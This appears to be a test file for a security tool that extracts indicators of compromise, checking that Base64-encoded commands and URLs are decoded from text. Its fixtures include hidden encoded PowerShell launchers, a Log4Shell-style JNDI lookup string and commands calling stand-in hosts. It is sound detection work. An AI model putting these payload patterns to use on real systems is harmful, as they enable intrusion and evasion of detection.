import fc from 'fast-check';
import { expect, test } from 'vitest';
import { itemsOf } from '../../utils/export/dossier';
import { findWithDecoded } from '../../utils/indicators/decoded';
import { extractIndicators } from '../../utils/indicators/index';
import { matching } from '../../utils/matching/matcher';
import { readQuery } from '../../utils/matching/query';
import { findsIn } from '../../utils/reader/part';

const LINK = 'http://stage.example/stage';
const SCRIPT = `Start-Sleep 5; Write-Host "grüß 你好"; curl -UseBasicParsing ${LINK}`;
const HASH = '0f'.repeat(16);

const encode = (text, encoding?) => Buffer.from(text, encoding).toString('base64');
const wrap = (text, width, gap = '\n') => text.match(new RegExp(`.{1,${width}}`, 'g')).join(gap);
const decodedIn = (text) => findWithDecoded(text).flatMap((found) => (found.isDecoded ? found.text : []));
const query = async (text) => (await matching((matcher) => readQuery(matcher, text))).values;

test.each([
  ['UTF-8', `echo ${encode(SCRIPT)} | base64 -d`],
  ['UTF-16', `powershell -enc ${encode(SCRIPT, 'utf16le')}`],
  ['UTF-16 with a byte order mark', encode(`\ufeff${SCRIPT}`, 'utf16le')],
  ['the URL alphabet, unpadded', Buffer.from(`???>>>${SCRIPT}`).toString('base64url')],
  ['a path', `\${jndi:ldap://192.0.2.1:1389/Basic/Command/Base64/${encode(SCRIPT)}}`],
  ['a query', `cmd=echo%20${encode(SCRIPT)}`],
  ['JSON', `"run:\\n${wrap(encode(SCRIPT), 64, '\\r\\n')}"`],
  ['a short first line', wrap(`${'.'.repeat(48)}${encode(SCRIPT, 'utf16le')}`, 64)],
  ['a form, with `+` for its spaces', `c=powershell+-nop+-w+hidden+-ep+bypass+-noni+-enc+${encode(SCRIPT, 'utf16le')}`],
  ['JSON that escapes quotation marks', `"-enc \\u0022${encode(SCRIPT, 'utf16le')}\\u0022"`],
  ['a console that adds invisible breaks', wrap(encode(SCRIPT), 10, '\u200b')],
  ['a script that joins strings', `'${wrap(encode(SCRIPT), 50, "' + '")}'`],
  ['a macro that joins strings', `"${wrap(encode(SCRIPT), 50, '" & _\r\n  "')}"`],
  ['a reply', `> ${wrap(encode(SCRIPT), 76, '\r\n> ')}`],
  ['the line after a hash', `${HASH}${HASH}\n${wrap(encode(SCRIPT), 64)}`],
  ['three layers', encode(`sh -c ${encode(`powershell -e ${encode(SCRIPT, 'utf16le')}`)}`)],
])('Base64 is decoded: %s', (_, text) => expect(decodedIn(text)).toEqual([LINK]));

test('a run is whole at any width, and the words after it are no part of it', () => {
  const shapes = fc.record({
    width: fc.integer({ min: 20, max: 120 }),
    indent: fc.nat(2),
    encoding: fc.constantFrom('utf8', 'utf16le'),
    gap: fc.constantFrom('\n', '\r\n    ', ' '),
    after: fc.constantFrom('', 'and then', 'The end', 'IEX', 'd2', 'Figure 3', HASH),
  });
  fc.assert(
    fc.property(shapes, ({ width, indent, encoding, gap, after }) => {
      const run = wrap(encode(' '.repeat(indent) + SCRIPT, encoding), width, gap);
      const found = findsIn({ text: `It ran ${run}\n${after}` }, 0).filter(({ isDecoded }) => isDecoded);
      expect(found).toMatchObject([{ text: LINK, start: 7, end: 7 + run.length }]);
    }),
    { seed: 1, numRuns: 1000 },
  );
});

test.each([
  ['a query', encodeURIComponent],
  ['a query within a query', (run) => encodeURIComponent(encodeURIComponent(run))],
  ['JSON', (run) => run.replaceAll('/', '\\/').replaceAll('+', '\\u002B').replaceAll('=', '\\u003d')],
])('a run is whole though %s escapes some of its digits', (_, escaped) => {
  const link = `${LINK}?a=~b~c~&d=?e?f?g`;
  const run = escaped(encode(`curl ${link}`));
  const found = findWithDecoded(`to %2F \\/ ${run} and ${run}`);
  expect(found).toMatchObject([
    { text: link, start: 10, end: 10 + run.length },
    { text: link, start: 15 + run.length, end: 15 + 2 * run.length },
  ]);
});

test('the next cell of a row is no part of a run', () => {
  expect(decodedIn(`${encode(`curl -sk  ${LINK}`)}\t${encode('the next cell')}`)).toEqual([LINK]);
});

test('values on lines of their own stay apart', () => {
  const values = ['192.0.2.1', 'evil.example', 'more.example', `${LINK}?id=123456`, `${LINK}?id=654321`];
  expect(decodedIn(values.map((value) => encode(value)).join('\n'))).toEqual(values);
});

const binary = (before, text) => Buffer.concat([Buffer.alloc(before, 0x82), Buffer.from(text), Buffer.alloc(99, 1)]);
const claims = ['{"alg":"HS256"}', '{"iss":"https://login.example/","sub":"a@corp.example"}', 'signature'.repeat(4)];

test.each([
  ['a fourth layer', encode(encode(encode(encode(SCRIPT))))],
  ['a web token', claims.map((part) => Buffer.from(part).toString('base64url')).join('.')],
  ['a token of hex digits', encode(HASH)],
  ['a certificate with a line of text', wrap(encode(binary(48, LINK.padEnd(96))), 64)],
  ['a program that starts as text', wrap(encode(binary(0, LINK.padEnd(96))), 64)],
  ['a program on one line', encode(binary(0, LINK))],
  ['a value that was cut short', `${encode('ping the.evil.com').slice(0, -2)}...`],
  ['a value that a log truncated', `${encode('ping the.evil.com').slice(0, -2)} [truncated]`],
  ['a URL in a link, which is unwrapped instead', `https://track.example/r/${encode(LINK)}`],
])('nothing is decoded from %s', (_, text) => expect(decodedIn(text)).toEqual([]));

test('nothing is decoded from random bytes', () => {
  const keys = fc.sample(fc.uint8Array({ minLength: 9, maxLength: 300, size: 'max' }), { seed: 1, numRuns: 2000 });
  for (const spelling of ['base64', 'base64url', 'hex'] as const) {
    expect(decodedIn(keys.map((key) => wrap(Buffer.from(key).toString(spelling), 64)).join('\n'))).toEqual([]);
  }
});

test('an attachment of many megabytes on one line is passed over', () => {
  expect(decodedIn(`${'A'.repeat(14_000_000)} ${encode(SCRIPT)}`)).toEqual([LINK]);
});

test('a lookup and its export say what was decoded, unless the text has it plainly too', async () => {
  const values = await query(`plain.example ${encode(`ping plain.example hidden.example ${HASH}`)}`);
  expect((await itemsOf(values)).map(({ indicator, context }) => [indicator.value, context])).toEqual([
    ['plain.example', undefined],
    ['hidden.example', 'Decoded from Base64'],
    [HASH, 'Decoded from Base64'],
  ]);
  expect(await query(encode('a.example b.example'))).toMatchObject([{ isDecoded: true }, { isDecoded: true }]);
  expect(await query(`\${jndi:ldap://192.0.2.1/Base64/${encode(SCRIPT)}}`)).toContainEqual(
    expect.objectContaining({ isDecoded: true }),
  );
});

test('a link alone stays one value, a run alone is no internal name, and the extractor decodes nothing', async () => {
  expect(await query(`https://lure.example/?u=${encode('victim@corp.example')}`)).toHaveLength(1);
  expect(await query(encode('whoami /all', 'utf16le').replaceAll('=', ''))).toEqual([]);
  expect(extractIndicators(encode(SCRIPT))).toEqual([]);
});

test('the rest of a name that lost a character is not looked up', async () => {
  expect(await query('b\ufffdcher.example')).toEqual([]);
  expect(await query('See b\ufffdcher.example and whole.example')).toMatchObject([
    { indicator: { value: 'whole.example' } },
  ]);
});
